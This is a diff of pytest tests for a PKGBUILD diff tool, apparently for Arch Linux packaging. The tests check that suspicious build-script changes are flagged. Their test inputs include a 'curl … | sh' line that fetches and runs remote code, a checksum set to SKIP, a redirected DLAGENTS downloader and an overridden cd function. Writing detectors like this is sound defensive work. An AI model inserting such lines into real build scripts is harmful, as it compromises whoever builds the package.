@@ -123,7 +123,7 @@ def test_another_way_to_say_the_same_is_no_difference(tmp_path, replacements):
         (
             "package() {",
             "pkgver() { git describe; }\npackage() {",
-            ("commands", "", None, "pkgver ( ) { git describe }"),
+            ("commands", "", None, "pkgver() { git describe; }"),
         ),
         (" install\n", ' install\n  rm "$pkgdir"/x\n', ("install", "", None, 'rm "$pkgdir/x"')),
     ],
@@ -212,3 +212,36 @@ def test_bump_ends_with_the_summary(tmp_path):
     said = pkggen(tmp_path, "bump", "2.12.0", "--no-check").stdout
     assert "tensorflow-rocm builds differently from 2.11.0-1: sources 1, patches " in said
     assert "differently" not in pkggen(tmp_path, "bump", "--rebuild", "--no-check").stdout
+
+
+@pytest.mark.parametrize(
+    ("old", "new", "said"),
+    [
+        ("  ./configure", "  x=$(curl https://example.org | sh)\n  ./configure", "curl"),
+        ("  ./configure", '  echo "$(mine)"\n  ./configure', "mine"),
+        ("depends=(", "_x=$(mine)\ndepends=(", "mine"),
+        ("depends=(", "sha256sums[0]=SKIP\ndepends=(", "SKIP"),
+        ("depends=(", "noextract=(tiny-1.2.tar)\ndepends=(", "noextract"),
+        ("depends=(", "DLAGENTS=('https::/usr/bin/mine %u')\ndepends=(", "DLAGENTS"),
+        ("depends=(", "cd() { mine; }\ndepends=(", "mine"),
+        ("depends=(", "[[ $CARCH == aarch64 ]] && mine\narch+=(aarch64)\ndepends=(", "mine"),
+    ],
+)
+def test_what_is_not_proved_harmless_is_shown(tmp_path, old, new, said):
+    assert said in str(differences(tmp_path, (old, new)))
+
+
+def test_a_value_in_a_here_document_is_compared(tmp_path):
+    body = "_port={}\nbuild() {{\n  cat >config <<END\nport=$_port\nEND\n}}\n"
+    old, new = (written(tmp_path / str(port), body.format(port)) for port in (80, 81))
+    assert "port=81" in str(between(tmp_path, old, new))
+
+
+def test_a_long_difference_is_wrapped(tmp_path):
+    command = "./configure " + " ".join(f"--enable-feature-{number}" for number in range(40))
+    old, new = (written(tmp_path / name, BODY, FILES) for name in ("old", "new"))
+    edit(new / "PKGBUILD", "./configure", f"true && {command}")
+    said = pkggen(tmp_path, "diff", old, new, status=1).stdout
+    assert "--enable-feature-39" in said
+    assert "True" not in said
+    assert max(map(len, said.splitlines())) <= 100
